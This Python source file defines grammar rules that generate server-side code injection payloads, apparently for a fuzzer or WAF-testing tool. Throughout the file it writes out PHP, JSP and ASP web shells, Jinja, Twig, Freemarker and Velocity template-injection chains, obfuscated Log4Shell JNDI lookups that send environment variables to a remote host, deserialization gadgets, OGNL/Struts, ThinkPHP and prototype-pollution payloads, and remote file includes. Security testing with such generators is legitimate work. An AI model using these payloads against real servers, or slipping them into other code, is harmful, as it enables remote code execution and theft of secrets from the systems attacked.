"""Code that a server runs: PHP, templates and expressions, lookups, gadgets and includes."""

RULES = {
    "code": """
        «php_block»¦«lead?»«code_exit?»«php_block»¦«php_statement»¦«php_statement»
        «lead?»«code_exit»«php_statement»«code_tail?»¦«template_attack»¦«template_attack»
        «chain?»«space?»«php_runner»('«command»')«shell_tail?»¦«lead?»«template_attack»¦«gadget»
        «lead?»«sum_probe»¦«sum_probe»«word?»¦«lead?»«lookup_attack»¦«lookup_attack»¦«gadget»
        «pollution»¦«stream_wrapper»¦«remote_include»¦«server_include»¦«script_call»¦«java_attack»
        «lead?»«code_exit»«script_call»«code_tail?»¦«ognl»¦«web_shell»¦«stylesheet_attack»
        «framework_attack»¦«template_attack»¦«java_template»
    """,
    "code_exit": """
        ';¦";¦'.¦".¦;¦');¦");¦'+¦"+¦);¦]);¦'-¦?>¦%>¦}}¦↵
    """,
    "code_tail": """
        ;//¦//¦.'¦."¦+'¦+"¦;#¦;$«letter»='¦/*¦;
    """,
    "any_command": "«lone_command»¦«lone_command»¦«command»¦«word»¦calc",
    "quoted_command": "'«any_command»'¦\"«any_command»\"",
    "php_input": """
        $_«superglobal»['«word»']¦$_«superglobal»["«word»"]¦$_«superglobal»[«lead»]
        $_SERVER['HTTP_«word»']
    """,
    "superglobal": "GET¦POST¦REQUEST¦COOKIE¦FILES",
    "php_runner": "system¦system¦exec¦passthru¦shell_exec¦popen¦proc_open¦pcntl_exec",
    "php_decoder": """
        base64_decode¦base64_decode¦gzinflate¦str_rot13¦gzuncompress¦hex2bin¦urldecode¦strrev
    """,
    "php_value": """
        «php_input»¦«php_input»¦«php_decoder»(«php_value»)¦«php_decoder»('«base64»')¦$«word»
        chr(«number»).chr(«number»).chr(«number»)¦file_get_contents('php://input')
        «php_decoder»(«base64»)
    """,
    "php_call": """
        «php_runner»(«quoted_command»)¦«php_runner»«space?»(«quoted_command»)¦eval(«php_value»)
        «php_runner»(«php_value»)¦«php_runner»(«lone_command»)¦@eval(«php_value»)¦phpinfo()
        assert(«php_value»)¦@«php_runner»(«quoted_command»)¦phpinfo(«number?»)
        «php_printer»(md5(«php_marker»))¦«php_printer»(md5(«php_marker»))¦echo md5(«php_marker»)
        «php_printer»(«php_call»)¦file_put_contents('«word».php',«php_value»)
        file_get_contents('/«unix_file»')¦«php_decoder»(«php_value?»)¦«php_reader»(«php_input»)
        «php_reader»('«sensitive_file»')¦call_user_func(«php_input»,«php_value»)
        create_function('',«php_value»)¦preg_replace('/«word»/e',«php_value»,'')
        «php_input»(«php_value»)¦(«php_runner»)(«quoted_command»)¦"«php_runner»"(«quoted_command»)
        (string)"«php_runner»"(«quoted_command»)¦('«letters»'.'«letters»')(«quoted_command»)
        ${$«word»}['«alphanumerics»'](«number»)¦@ini_set("display_errors","0")¦@set_time_limit(0)
        fputs(fopen('«word».php','w'),«php_value»)¦array_map('«php_runner»',«php_value»)¦«php_input»
        move_uploaded_file(«php_input»,'«word».php')¦fsockopen("«address»",«number»)¦php_uname()
        get_defined_vars()
    """,
    "php_reader": """
        include¦require¦include_once¦readfile¦show_source¦highlight_file¦unserialize¦scandir
    """,
    "php_printer": "die¦die¦print¦exit¦echo¦var_dump¦print_r¦printf",
    "php_marker": "«number»¦«word»¦'«word»'¦\"«alphanumerics»\"",
    "php_statement": """
        «php_call»¦«php_call»;¦«space?»«php_runner»(«quoted_command»);¦«php_call»;«php_call»;
        ${@«php_call»}¦{${«php_call»}}
    """,
    "php_opening": "<?php␣¦<?php␣¦<?php␣¦<?=¦<?=␣¦<?␣¦<?php↵¦<?php/**/",
    "php_body": """
        «php_call»¦«php_call»¦«php_call»¦echo «php_call»¦$«word»=«php_value»;«php_body»¦"«word»"
        echo "«thing»"¦`«any_command»`¦if(isset(«php_input»)){«php_call»;}¦$«letter»($«letter»)
        «identifier»(«php_value?»)¦echo «number»*«number»
    """,
    "php_block": """
        «php_opening»«php_body»;«space?»?>¦«php_opening»«php_body»;«space?»?>
        «php_opening»«php_body»¦«php_opening»«php_body»«space?»?>¦<php>«php_body»</php>
        {php}«php_body»«shell_comment?»{/php}¦[php]«php_body»;[/php]¦GIF89a«php_block»
        <script language="php">«php_body»;</script>
    """,
    "web_shell": """
        <% «java_run»; %>¦<%@ page import="java.io.*" %><% «java_run»; %>¦<%eval request("«word»")%>
        <%execute(request("«word»"))%>¦<% out.println(«php_marker»); %>
        <%@ Page Language="Jscript"%><%eval(Request.Item["«word»"],"unsafe");%>
        <% Response.Write(«php_marker») %>¦response.write(«number»*«number»)
        CreateObject("WScript.Shell").Exec(«quoted_command»)
        System.Diagnostics.Process.Start(«quoted_command»)
        Process «letter» = Runtime.getRuntime().exec(request.getParameter("«word»"));
        «php_opening»$«word» = «php_input»;↵«php_runner»($«word»);
    """,
    "product": """
        «number»*«number»¦«number»*«number»¦7*7¦«digit»*«digit»¦«digit»*'«digit»'¦«number»+«number»
        «number» * «number»¦«number»-«number»¦«number»*«number»*«number»
    """,
    "sum_probe": """
        {{«product»}}¦{{«product»}}¦{{ «product» }}¦${«product»}¦${«product»}¦${{«product»}}
        #{«product»}¦#{ «product» }¦<%= «product» %>¦<%=«product»%>¦%{«product»}¦*{«product»}
        @(«product»)¦[[${«product»}]]¦{{=«product»}}¦[=«product»]¦__${«product»}__::.x¦@{«product»}
        #set($«letter»=«product»)${«letter»}¦{% print(«product») %}¦${{<%[%'"}}%\\
    """,
    "dunder": """
        __class__¦__class__¦__mro__[«digit»]¦__subclasses__()¦__subclasses__()[«number»]¦__init__
        __globals__¦__globals__['«word»']¦__builtins__¦__base__¦__bases__[0]¦__dict__¦func_globals
        __import__('os')¦__getitem__('«word»')¦__loader__
    """,
    "dunders": "«dunder»¦«dunder».«dunder»¦«dunder».«dunders»",
    "python_root": """
        ''¦""¦[]¦()¦self¦config¦request¦request.application¦cycler¦joiner¦lipsum¦namespace¦url_for
        «word»
    """,
    "python_run": """
        os.popen(«quoted_command»).read()¦os.system(«quoted_command»)
        subprocess.check_output(«quoted_command»,shell=True)¦subprocess.Popen(«quoted_command»)
        __import__('os').«python_runner»(«quoted_command»)¦open('/«unix_file»').read()
        __import__("«word»").«word»(«lead»)¦eval(compile('«clause»','«letter»','single'))
        exec("import os")
    """,
    "python_runner": "system¦popen",
    "attributes": "«word»¦«word».«attributes»¦module.«attributes»¦_«word»",
    "node_run": """
        require('child_process').«node_runner»(«quoted_command»)
        require("child_process").«node_runner»(«quoted_command»)
        «node_root?»process.mainModule.require('«node_module»')¦process.binding('«word»')
        «node_root?»process.mainModule.require('child_process').«node_runner»(«quoted_command»)
        require.main.constructor._load('«node_module»')¦require('fs').readFileSync('/«unix_file»')
        this.constructor.constructor('return process')()¦process.exit(«number?»)
        res.end(require('fs').readdirSync('.'))¦«word».constructor("return global.process")()
        global.process.mainModule.constructor._load(«quoted_command»)
    """,
    "node_root": "global.¦root.¦this.",
    "node_module": "child_process¦child_process¦fs¦net",
    "node_runner": "exec¦execSync¦spawn¦spawnSync",
    "ruby_run": """
        system(«quoted_command»)¦`«any_command»`¦File.open('/«unix_file»').read¦Dir.entries('/')
        IO.popen(«quoted_command»).readlines()¦%x(«any_command»)¦Kernel.exec(«quoted_command»)
        System.shell(«quoted_command»)¦File.read("/«unix_file»")¦Open3.capture2(«quoted_command»)
        os.execute(«quoted_command»)¦io.popen(«quoted_command»)
    """,
    "script_call": """
        «python_run»¦«node_run»¦«node_run»¦import os;«python_run»¦@{[«perl_run»]}¦${\\«perl_run»}
        «python_root».«dunder».«dunders»
    """,
    "perl_run": """
        system(«quoted_command»)¦`«any_command»`¦CORE::«word»()¦«word»($«letter»)¦sleep(«number»)
        exec «word»
    """,
    "template_body": """
        «python_root».«dunders»¦«python_root».«dunders».«python_run»¦«python_root».«dunders»
        self.«attributes».«python_run»¦«python_root»|attr('__«word»__')¦«python_root»['__«word»__']
        «python_root»|attr(«quote»__«word»__«quote»)|attr('«word»')¦config.items()¦«node_run»
        request|attr([«quote»_«quote»*2,"«word»"]|join)¦«python_root».class.base.subclasses()
        «php_call»¦«python_run»¦«ruby_run»¦[«quoted_command»]|«twig_filter»('«php_runner»')
        _self.env.registerUndefinedFilterCallback("«php_runner»")¦dump(«twig_root»)
        _self.env.getFilter(«quoted_command»)¦'/«unix_file»'|file_excerpt(1,«number»)
        app.request.server.all|join(',')¦{"«word»":"«php_runner»"}|map("call_user_func")
        settings.SECRET_KEY¦range.constructor("return «node_run»")()
    """,
    "twig_filter": "filter¦map¦sort¦reduce",
    "twig_root": "app¦_context¦_self",
    "template_attack": """
        {{«template_body»}}¦{{«template_body»}}¦{{ «template_body» }}¦{{ «template_body» }}
        ${«template_body»}¦#{«template_body»}¦<%= «ruby_run» %>¦<%= «node_run» %>¦#{«ruby_run»}
        {% import os %}{{«python_run»}}¦{«php_call»}¦{if «php_call»}{/if}¦{$smarty.version}
        {% for «letter» in «python_root».«dunders» %}¦{% debug %}¦<% import os %>${«python_run»}
        {Smarty_Internal_Write_File::writeFile(«php_value»)}
        {{#with "«letter»" as |string|}}{{this.push (lookup string.sub "constructor")}}
    """,
    "java_class": """
        java.lang.Runtime¦java.lang.Runtime¦java.lang.ProcessBuilder¦java.lang.System¦java.io.File
        java.lang.Thread¦javax.script.ScriptEngineManager¦java.util.Scanner¦java.lang.«word»
        org.apache.commons.io.IOUtils¦java.net.URL¦java.nio.file.Files
    """,
    "java_run": """
        Runtime.getRuntime().exec(«quoted_command»)
        java.lang.Runtime.getRuntime().exec(«quoted_command»)
        new java.lang.ProcessBuilder(«quoted_command»).start()
        new ProcessBuilder(«quoted_command»).start()¦«java_value».getClass().forName("«java_class»")
        «java_value».getClass().forName('«java_class»').«java_step»
        «java_value».class.forName('«java_class»').«java_step»¦«quoted_command».execute()
        Class.forName("«java_class»").«java_step»¦«quoted_command».execute().text
        «java_value».getClass().getClassLoader()
    """,
    "java_value": "''¦\"\"¦«word»¦$«word»¦1",
    "java_step": """
        getRuntime().exec(«quoted_command»)¦getMethod("«word»",null).invoke(null)¦newInstance()
        getMethods()[«digit»].invoke(null)¦getEngineByName("«word»").eval(«quoted_command»)¦getenv()
        sleep(«number»)¦getDeclaredConstructors()[0]¦«java_step».«java_step»
    """,
    "java_attack": """
        «java_run»¦T(«java_class»).«java_step»¦T(«java_class»).«java_step»¦@«java_class»@«java_step»
        new «java_class»(«quoted_command»).«java_step»¦@groovy.transform.ASTTest(value={«java_run»})
        new groovy.lang.«word»().«word»(«quoted_command»)¦@Grab(group='«word»',module='«word»')
        new File('/«unix_file»').text¦"«link»".toURL().text
    """,
    "java_template": """
        ${«java_attack»}¦${«java_attack»}¦#{«java_attack»}¦*{«java_attack»}¦{{«java_attack»}}
        __${«java_attack»}__::.«letter»¦${«word».class.«word»Loader}
        <#assign «word»="freemarker.template.utility.Execute"?new()>${«word»(«quoted_command»)}
        ${"freemarker.template.utility.«word»"?new()(«quoted_command»)}¦<#assign «word»=«java_run»>
        [#assign «word»='freemarker.template.utility.Execute'?new()]¦#set($«word»=«java_run»)
        <#assign «word»=«word».«java_step»>¦#set($«word»=$«word».«java_step»)
        ${«word»?api.class.getResource("/")}¦${«word».getClass().«java_step»}
        ${class.getClassLoader()}
    """,
    "ognl_step": """
        (#_memberAccess=@ognl.OgnlContext@DEFAULT_MEMBER_ACCESS)¦(#«word»=«quoted_command»)
        (#«word»=@«java_class»@«java_step»)¦(#context['com.opensymphony.xwork2.«word».«word»'])
        (#_memberAccess["allowStaticMethodAccess"]=true)¦(#_='multipart/form-data')
        (#«word»=@org.apache.struts2.ServletActionContext@getResponse())¦«ognl_step».«ognl_step»
        (#«word»=new «java_class»(#«word»))¦#«word»=#context.get('com.opensymphony.xwork2.«word»')
        #context["xwork.MethodAccessor.denyMethodExecution"]=false
    """,
    "ognl": """
        %{«ognl_step»}¦${«ognl_step»}¦%{«ognl_step».«ognl_step»}¦redirect:${«ognl_step»}
        method:«ognl_step»
    """,
    "masked_letter": """
        «letter»¦${lower:«letter»}¦${upper:«letter»}¦${::-«letter»}¦${env:«word»:-«letter»}
        ${«letters»:«letters»:-«letter»}¦${date:'«letter»'}¦${lower:«masked_letter»}¦${:-«letter»}
        ${sys:«word»:-«letters»}
    """,
    "masked_jndi": """
        jndi¦jndi¦jndi¦${lower:j}ndi¦j«masked_letter»di¦${lower:jndi}¦${env:«word»:-j}ndi
        ${::-j}«masked_letter»«masked_letter»«masked_letter»¦jn${«word»::-d}i¦jnd${upper:«letter»}
        j${«letters»:«letter»:-n}d«masked_letter»
    """,
    "jndi_scheme": """
        ldap¦ldap¦ldaps¦rmi¦dns¦iiop¦corba¦nis¦«masked_letter»«masked_letter»ap¦«letters»
    """,
    "leaked": "${env:«identifier»}¦${hostName}¦${sys:«word».«word»}¦${java:«word»}¦«word»",
    "lookup_attack": """
        ${«masked_jndi»:«jndi_scheme»://«host»/«word»}
        ${«masked_jndi»:«jndi_scheme»://«address»:«number»/«word»}¦${«masked_jndi»:«word»}
        ${«masked_jndi»:«jndi_scheme»://«leaked».«host»}¦${script:javascript:«java_run»}
        ${«masked_jndi»${env:«word»:-:}«jndi_scheme»://«host»}¦${url:UTF-8:«link»}
        ${dns:address|«host»}¦${jndi:«jndi_scheme»:/«host»}
    """,
    "php_property": """
        s:«digit»:"«word»";i:«number»;¦s:«digit»:"«word»";s:«number»:"«word»";
        s:«digit»:"«word»";«php_object»
    """,
    "php_object": """
        O:«number»:"«identifier»":«digit»:{«php_property?»}
        O:«digit»:"«word»\\«word»":«digit»:{«php_property»}¦O:8:"stdClass":«digit»:{«php_property?»}
        C:«number»:"«identifier»":«number»:{«php_property?»}
    """,
    "gadget_class": """
        com.sun.rowset.JdbcRowSetImpl¦com.sun.org.apache.xalan.internal.xsltc.trax.TemplatesImpl
        java.lang.ProcessBuilder¦org.apache.commons.collections«digit?».functors.«transformer»
        org.apache.commons.collections.map.LazyMap¦org.apache.commons.beanutils.BeanComparator
        org.apache.commons.collections.keyvalue.TiedMapEntry¦ysoserial.«word».«word»
        sun.reflect.annotation.AnnotationInvocationHandler¦java.lang.Runtime
        javax.management.BadAttributeValueExpException¦org.codehaus.groovy.runtime.MethodClosure
        org.springframework.context.support.FileSystemXmlApplicationContext
        com.mchange.v2.c3p0.JndiRefForwardingDataSource¦System.Windows.Data.ObjectDataProvider
        javax.naming.InitialContext¦org.apache.xbean.propertyeditor.JndiConverter
        javax.script.ScriptEngineManager¦java.net.Inet4Address
    """,
    "transformer": """
        InvokerTransformer¦ChainedTransformer¦ConstantTransformer¦InstantiateTransformer
    """,
    "gadget": """
        «php_object»¦«php_object»¦a:«digit»:{i:0;«php_object»}¦«gadget_class»¦«gadget_class»
        «sign»«gadget_class»«sign?»¦!!python/object/apply:«python_target» [«quoted_command»]
        !!python/object/new:«python_target» [«lead»]¦!!python/name:«python_target»
        !!«gadget_class» [!!java.net.URLClassLoader [[!!java.net.URL ["«link»"]]]]
        --- !ruby/object:Gem::«word»↵«word»: «word»¦cos↵system↵(S«quoted_command»↵tR.
        cposix↵system↵p0↵(S«quoted_command»¦c__builtin__↵eval↵(V«python_run»
        _$$ND_FUNC$$_function(){«node_run?»}()¦rmi://«host»:«number»/«word»
        ldap://«address»:1389/«word»¦$«digit»:__proto__:«word»¦$«digit»:constructor:constructor
        <java class="java.beans.XMLDecoder"><void class="«java_class»">
    """,
    "python_target": """
        os.system¦subprocess.Popen¦subprocess.check_output¦time.sleep¦builtins.«word»¦os.popen
    """,
    "pollution": """
        __proto__¦__proto__[«word»]=«lead»¦__proto__.«word»=«lead»¦«word»[__proto__][«word»]=«lead»
        constructor[prototype][«word»]=«lead»¦constructor.prototype.«word»=«lead»
        «word».__proto__.«word»¦"constructor":«space?»{"prototype":«space?»{"«word»":«lead»
        __proto__[«word»][«word?»]=«lead»¦«word».constructor.prototype.«word»
    """,
    "stream_wrapper": """
        php://filter/«php_filter?»resource=«any_file»¦php://input¦php://«word»
        php://filter/«php_filter»resource=«sensitive_file»¦phar://«word».«extension»/«word?»
        zip://«word».zip#«word».php¦expect://«any_command»¦data://text/plain;base64,«base64»
        data://text/plain,«php_block»¦compress.zlib://«any_file»¦glob://«unix_path»¦rar://«any_file»
        ssh2.«word»://«host»/«word»
    """,
    "php_filter": """
        convert.base64-encode/¦read=string.rot13/¦read=convert.base64-encode/
        convert.iconv.UTF8.«alphanumerics»|«php_filter»
    """,
    "remote_include": """
        http://«host»/«segments».txt?¦http://«host»/«word».txt?
        http://«address»/«word».txt?¦http://«address»/«letter».txt?¦http://«address»/«word».«letters»?
        ftp://«host»/«word».txt?¦http://«host»/«shell_name».«extension»?¦https://«host»/«word».txt?
        http://«host»/«word».txt%00
    """,
    "server_include": """
        <!--#exec cmd="«any_command»"«space?»-->¦<!--#echo var="«identifier»"«space?»-->
        <!--#include virtual="«unix_path»"«space?»-->¦<!--#include file="«any_file»" -->
        <!--#printenv -->¦<!--#config «word»="«thing»" -->¦<!--#«word» «word»="«word»" -->
        <esi:include src="«link»"/>¦<esi:include src=«link»>¦<esi:«word»/>
        <!--esi $(HTTP_COOKIE) -->¦<esi:vars>$(HTTP_«word»)</esi:vars>
    """,
    "stylesheet_attack": """
        <xsl:value-of select="php:function('«php_runner»',«quoted_command»)"/>
        <xsl:value-of select="system-property('xsl:«word»')"/>¦xmlns:php="http://php.net/xsl"
        <xsl:copy-of select="document('/«unix_file»')"/>
        xmlns:«word»="http://xml.apache.org/xalan/java/«java_class»"
        <msxsl:script language="C#" implements-prefix="«word»">
        <xsl:variable name="«word»" select="«word»:exec($«word»,«quoted_command»)"/>
    """,
    "framework_attack": """
        /«word»/\\think\\«word»/invokefunction¦«word»/\\think\\«word»\\«word»/«word»
        index/think\\app/invokefunction¦class.module.classLoader.«attributes»=«lead?»
        class.classLoader.«attributes»=«lead?»¦«word»[#post_render][]=«php_runner»
        -d allow_url_include=«lead» -d auto_prepend_file=php://input¦«word»[#«word»][]=«php_runner»
        allow_url_include=«lead»¦auto_prepend_file="/«any_file»"
    """,
}
